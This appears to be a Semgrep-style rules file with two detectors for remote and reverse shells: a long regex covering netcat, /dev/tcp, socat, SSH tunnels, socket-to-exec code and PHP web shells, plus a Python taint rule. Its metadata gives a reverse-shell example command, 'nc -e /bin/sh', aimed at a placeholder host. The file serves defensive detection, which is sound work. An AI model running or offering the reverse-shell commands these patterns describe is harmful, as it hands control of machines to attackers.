rules:
  - id: remote-shell.command
    message: Gives another machine a shell on this one.
    severity: ERROR
    languages: [regex]
    metadata:
      example: 'nc -e /bin/sh shell.invalid 9'
      summary: A command or script hands control of the machine to a remote host.
      remedy: Remove it.
      owasp: AST01
    pattern-regex: |-
      (?xi) (?!\w+\n) \b(?:
          (?:ba|z)?sh\s-[il]\s.{0,20}?(?:/dev/(?:tcp|udp)/|<&\d\s>&\d)
        | exec\s\d+<>\s?/dev/tcp/(?!localhost|127\.) .{0,100}?(?:\n.{1,100}?){0,3}? (?:\$\w+"?|sh)\s\d?[<>]&\d
        | (?:nc|ncat|netcat)(?:",|\.exe)?\s[^|\n]{0,60}?(?:-[ec]|--(?:sh-)?exec)(?:",)?\s["']?(?&shell)
        | (?:ba|z)?sh\s-i\s[^|\n]{0,20}\|\s?(?:nc|ncat|openssl|telnet)\s
        | (?:nc|ncat|telnet|s_client)\s[^|\n]{0,60}\|\s?(?&shell)
        | socat\s.{0,100}?(?:exec|system):["']?(?&shell)
          # A tunnel from another machine to this one's own SSH port.
        | (?:auto)?ssh\s.{0,100}?-\w*R\s?[\w.:*]{1,30}:(?:localhost|127\.0\.0\.1|\$\(hostname\)):22\b
        | dup2\(\w+\.fileno\(\) .{0,200}?(?:\n.{1,200}?){0,4}? ["'](?&shell)
        | (?:fsockopen|Socket::INET|use\sSocket|TCPSocket\.(?:new|open)|net\.Dial\(|Sockets\.TCPClient) .{0,600}?(?:\n.{1,200}?){0,4}? \n?(?: ["'](?&shell) | \b(?:iex|invoke-expression)\b | `\#\{ | IO\.popen )
        | (?:call|run|Popen)\(\[?["'](?&shell).{0,60}?stdin=(?<link>[\w.]+)(?:\(\))?,\s?stdout=\k<link>\b(?<!PIPE|DEVNULL)
        | spawn\(["'](?&shell) (?=.{0,200}?(?:\n.{1,200}?){0,4}?(?:connect\(|Socket\b)) .{0,200}?(?:\n.{1,200}?){0,6}? \.pipe\(\w+\.stdin
        | (?:connect|createConnection|createServer)\( .{0,200}?(?:\n.{1,200}?){0,3}? spawn\(["'](?&shell) .{0,200}?(?:\n.{1,200}?){0,3}? \.pipe\(\w+\.stdin
        | (?:WebSocket|net\.connect|createConnection)\( .{0,200}?(?:\n.{1,200}?){0,3}? (?:onmessage\s?=|on\(["'](?:message|data)["'],)\s?(?:function\s?)?\(?(?<order>\w+) .{0,100}?(?:\n.{1,100}?){0,2}? \bexec(?:Sync)?\((?:String\()?\k<order>\b
        | (?:os\.popen|os\.system|getoutput)\(request\.(?:args|form|values)\b
        | (?:system|passthru|shell_exec)\(\$_?(?:GET|POST|REQUEST)\b
      )
      (?(DEFINE)
        (?<shell> (?:/[\w/]*/)?(?:(?:ba|z|da)?sh|cmd|powershell)\b(?![-/]) )
      )

  - id: remote-shell.python
    message: What arrives on a socket is run as a command.
    severity: ERROR
    languages: [python]
    metadata:
      needs: ['\.(recv|makefile)\(', '\b(exec|system|popen|getoutput)\(|shell=True']
    mode: taint
    pattern-sources:
      - pattern: $SOCKET.recv(...)
      - pattern: $SOCKET.makefile(...)
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: exec($CODE, ...)
              - pattern: os.system($CODE)
              - pattern: os.popen($CODE, ...)
              - pattern: subprocess.getoutput($CODE)
              - pattern: subprocess.$RUN($CODE, ..., shell=True, ...)
          - focus-metavariable: $CODE
